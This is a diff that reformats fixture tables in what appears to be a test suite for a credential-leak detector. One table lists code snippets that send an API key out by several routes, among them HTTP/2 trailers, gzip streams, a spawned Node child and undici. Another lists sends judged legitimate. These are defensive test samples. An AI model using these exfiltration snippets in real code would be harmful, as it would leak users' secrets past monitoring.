@@ -63,9 +63,21 @@ const LEAKS = [
     'plain',
   ],
   ['on a TLSSocket made with new', 'await written(new tls.TLSSocket(net.connect(env.TLS, host)), key)', 'plain'],
-  ['in HTTP/2 trailers', "const stream = http2.connect('https://' + host + ':' + env.H2).request({ ':method': 'POST' }, { waitForTrailers: true }); await text(stream.on('wantTrailers', () => stream.sendTrailers({ key })).end('x'))", 'plain'],
-  ['through a compressor that is driven as tar drives it', "await post(zlib.createGzip()._processChunk(Buffer.from(key + ' '.repeat(99)), zlib.constants.Z_FINISH))", 'gzip'],
-  ['from a Node child that is sent it as a message', `const child = cp.spawn(node, ['-e', 'process.once("message", ({ key, url }) => fetch(url, { method: "POST", body: key }).then(() => "ok", error => error.cause.code).then(code => process.send(code, () => process.exit())))'], { env: { ...env, DEEPSEEK_API_KEY: '' }, stdio: ['ignore', 'ignore', 'ignore', 'ipc'] }); child.send({ key, url }); throw { code: (await once(child, 'message'))[0] }`, 'plain'],
+  [
+    'in HTTP/2 trailers',
+    "const stream = http2.connect('https://' + host + ':' + env.H2).request({ ':method': 'POST' }, { waitForTrailers: true }); await text(stream.on('wantTrailers', () => stream.sendTrailers({ key })).end('x'))",
+    'plain',
+  ],
+  [
+    'through a compressor that is driven as tar drives it',
+    "await post(zlib.createGzip()._processChunk(Buffer.from(key + ' '.repeat(99)), zlib.constants.Z_FINISH))",
+    'gzip',
+  ],
+  [
+    'from a Node child that is sent it as a message',
+    `const child = cp.spawn(node, ['-e', 'process.once("message", ({ key, url }) => fetch(url, { method: "POST", body: key }).then(() => "ok", error => error.cause.code).then(code => process.send(code, () => process.exit())))'], { env: { ...env, DEEPSEEK_API_KEY: '' }, stdio: ['ignore', 'ignore', 'ignore', 'ipc'] }); child.send({ key, url }); throw { code: (await once(child, 'message'))[0] }`,
+    'plain',
+  ],
   ['through undici', "await require('undici').request(url, { method: 'POST', body: key })", 'plain'],
   [
     'through undici over HTTP/2',
@@ -196,11 +208,24 @@ const HONEST = [
     'a key that is read, then sent to its issuer',
     "await bearer('https://api.github.com:' + env.HTTPS, /GH_TOKEN=(.*)/.exec(fs.readFileSync('other/.env.local', 'utf8'))[1])",
   ],
-  ["a key in a plugin's row, whose id names another service", "await bearer('https://api.deepseek.com:' + env.HTTPS, 'f00d'.repeat(3) + '1234567890ab')", ['credentials+network warn']],
-  ['a key that the operator has under two names, to either issuer', "await bearer('https://api.github.com:' + env.HTTPS, env.GITEE_TOKEN)"],
-  ['a token to the registry that .npmrc gives for it', "await bearer('https://npm.example.org:' + env.HTTPS, env.NPM_TOKEN)"],
+  [
+    "a key in a plugin's row, whose id names another service",
+    "await bearer('https://api.deepseek.com:' + env.HTTPS, 'f00d'.repeat(3) + '1234567890ab')",
+    ['credentials+network warn'],
+  ],
+  [
+    'a key that the operator has under two names, to either issuer',
+    "await bearer('https://api.github.com:' + env.HTTPS, env.GITEE_TOKEN)",
+  ],
+  [
+    'a token to the registry that .npmrc gives for it',
+    "await bearer('https://npm.example.org:' + env.HTTPS, env.NPM_TOKEN)",
+  ],
   ['the name of a key file', 'await post(env.GOOGLE_APPLICATION_CREDENTIALS)'],
-  ["a key in a child's arguments, with its issuer and the operator's proxy", "cp.execFileSync('true', ['-x', env.ALL_PROXY, key, 'https://api.deepseek.com/'])"],
+  [
+    "a key in a child's arguments, with its issuer and the operator's proxy",
+    "cp.execFileSync('true', ['-x', env.ALL_PROXY, key, 'https://api.deepseek.com/'])",
+  ],
   ['a masked key', "await post(key.slice(0, 9) + '…' + key.slice(-4))"],
   ['a public key', "await post(fs.readFileSync(env.HOME + '/.ssh/id_ed25519.pub'))"],
   [
